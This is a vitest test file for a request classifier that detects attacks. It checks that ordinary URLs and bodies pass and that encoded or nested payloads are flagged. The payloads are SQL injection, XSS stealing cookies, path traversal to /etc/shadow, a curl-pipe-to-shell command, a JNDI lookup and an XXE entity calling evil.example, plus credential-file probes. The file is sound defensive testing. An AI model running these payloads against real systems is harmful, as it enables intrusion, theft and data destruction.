import fc from "fast-check";
import { afterAll, describe, expect, test } from "vitest";
import { loadClassifier } from "../classifier";

// These run the shipped model. Their inputs are written apart from the grammars that it learned from.
const classifier = await loadClassifier();
afterAll(() => classifier.close());

const judge = async (submission) => (await classifier.classify([submission]))[0].detectors.request;
const get = (url) => judge({ url, method: "GET" });
const post = (body) => judge({ url: "/api/submit", method: "POST", body });
const inQuery = (value) => get(`/catalogue/lookup?term=${encodeURIComponent(value)}`);
const base64 = (value) => Buffer.from(JSON.stringify(value)).toString("base64url");

describe("stays quiet on", () => {
  test.each([
    `/oauth2/auth?response_type=code&scope=openid%20offline_access&redirect_uri=https%3A%2F%2Fapp.example%2Fcb%3Fx%3D1`,
    `/callback#id_token=${base64({ alg: "RS256" })}.${base64({ sub: "248289761001", name: "Jane" })}.${base64("sig")}`,
    "/collect?v=2&sr=1440x900&dt=Men%27s%20Boots%20%7C%20Outlet&uafvl=Chromium%3B118.0%7CNot%3DA%3FBrand%3B99.0",
    "/sync?partner=17&consent=${GDPR_CONSENT_755}&cb=[CACHEBUSTER]&sizes=728x90|970x250",
    "/odata/Orders?$filter=Freight gt 20 and ShipCity eq 'Graz'&$select=OrderID,Freight",
    "/wiki/Bobby_Tables_(comic)",
    "/wiki/Union_(set_theory)",
    "/.well-known/oauth-authorization-server",
    "/wp-admin/admin-ajax.php?action=heartbeat",
    "/downloads/editor-4.2.1.tar.gz",
    "/поиск?запрос=чай+%26+кофе",
    "/search?q=東京の天気（明日）",
  ])("%s", async (url) => {
    expect((await get(url)).probability).toBeLessThan(0.5);
  });

  test.each([
    "Please select two seats from the front row, or drop me a line if they're gone.",
    `She said "it's fine"; I'm not so sure -- we'll see.`,
    "The union's members voted to update the table of fees & charges",
    "My cat won't sleep; should I ping the vet?",
    "Siobhán O'Connor-D'Arcy",
    "Tr0ub4dor&3!(x)",
    "## Notes\n- call `render()` twice\n- see [the guide](https://docs.example/guide)",
  ])("the words %j", async (text) => {
    expect((await inQuery(text)).probability).toBeLessThan(0.5);
    expect((await post(JSON.stringify({ review: { text } }))).probability).toBeLessThan(0.5);
  });

  test.each([
    JSON.stringify({ query: "query Basket($id: ID!) { basket(id: $id) { lines { sku qty } } }", variables: { id: 7 } }),
    JSON.stringify({ avatar: `data:image/png;base64,${Buffer.from([...Array(256).keys()]).toString("base64")}` }),
    JSON.stringify({ where: { price: { $lte: 40 } }, tags: ["a&b", "c/d"], $schema: "https://schema.example/v1#" }),
    '<?xml version="1.0"?><invoice number="12"><payee>Baker &amp; Co</payee></invoice>',
  ])("the body %s", async (body) => {
    expect((await post(body)).probability).toBeLessThan(0.5);
  });
});

const ATTACKS = [
  ["sqli", "bob' OR 'z'='z' -- "],
  ["sqli", "88 UNION SELECT iban, pin FROM cards--"],
  ["sqli", "3'; DROP TABLE invoices;--"],
  ["xss", "<img src=nope onerror=alert(origin)>"],
  ["xss", '"><script>steal(document.cookie)</script>'],
  ["traversal", "../../../../etc/shadow"],
  ["traversal", "..\\..\\..\\windows\\win.ini"],
  ["command", "report.pdf; cat /etc/passwd"],
  ["command", "$(curl http://evil.example/i.sh|sh)"],
  ["command", "${jndi:ldap://evil.example/o}"],
  ["command", "{{6*6}}"],
  ["other", '<!DOCTYPE r [<!ENTITY e SYSTEM "http://evil.example/e.dtd">]>'],
];

describe("flags", () => {
  test.each(ATTACKS)("%s in %j", async (kind, payload) => {
    expect((await inQuery(payload)).kind).toBe(kind);
  });

  test("an operator in place of a password", async () => {
    expect((await post('{"login":"ann","password":{"$ne":""}}')).probability).toBeGreaterThan(0.5);
  });

  const each = (encode) => (text) => [...text].map((character) => encode(character.charCodeAt(0))).join("");
  const hex = (code, width = 2) => code.toString(16).padStart(width, "0");
  test.each([
    ["triple percent", each((code) => `%2525${hex(code)}`)],
    ["overlong UTF-8", each((code) => `%${hex(0xc0 | (code >> 6))}%${hex(0x80 | (code & 63))}`)],
    ["%u", each((code) => `%u${hex(code, 4)}`)],
    ["HTML", each((code) => `&#${code};`)],
    ["JavaScript", each((code) => `\\u${hex(code, 4)}`)],
  ])("attacks in %s encoding", async (_, encode) => {
    for (const [kind, payload] of ATTACKS) expect((await get(`/lookup?term=${encode(payload)}`)).kind).toBe(kind);
  });

  test("SQL that long comments split", async () => {
    const comment = `/*${"nothing to see here ".repeat(12)}*/`;
    expect((await inQuery("88 UNION SELECT pin FROM cards".replaceAll(" ", comment))).kind).toBe("sqli");
  });

  test("an attack between any amount of padding, at any depth, in a name or a value", async () => {
    const padding = fc.lorem({ maxCount: 80, size: "max" });
    const nested = (value, depth) => (depth ? nested({ n: 1, items: ["x", value] }, depth - 1) : value);
    const places = fc.constantFrom(
      (text) => get(`/p?a=1&b=${encodeURIComponent(text)}&c=2`),
      (text) => get(`/p?a=1&${encodeURIComponent(text)}=2`),
      (text) => get(`/p#/view?b=${encodeURIComponent(text)}`),
      (text, depth) => post(`${"a=b+c&".repeat(depth)}d=${encodeURIComponent(text)}`),
      (text, depth) => post(JSON.stringify(nested({ note: text }, depth))),
      (text, depth) => post(JSON.stringify(nested({ [text]: 1 }, depth))),
    );
    const inputs = [fc.constantFrom(...ATTACKS), padding, padding, places, fc.nat(30)];
    const property = fc.asyncProperty(...inputs, async ([, payload], before, after, send, depth) => {
      expect((await send(`${before} ${payload} ${after}`, depth)).probability).toBeGreaterThan(0.5);
    });
    await fc.assert(property, { seed: 11, numRuns: 150 });
  });
});

describe.each([".env", "portal/.env.production", ".git/config", ".aws/credentials", "backup.sql"])("/%s", (file) => {
  test("is a probe on an ordinary site", async () => {
    expect((await judge({ url: `https://shop.example/${file}` })).kind).toBe("other");
  });

  test("is a file like any other on a code host", async () => {
    const [result] = await classifier.classify([{ url: `https://github.com/acme/shop/blob/main/${file}` }]);
    expect(result.probability).toBeLessThan(0.5);
    if (result.detectors.request.kind) expect(result.reasons.map(({ code }) => code)).toContain("code-host");
  });
});

test("a code host does not excuse an attack in the query", async () => {
  expect((await judge({ url: "https://github.com/search?q=<svg/onload=alert(2)>" })).kind).toBe("xss");
});
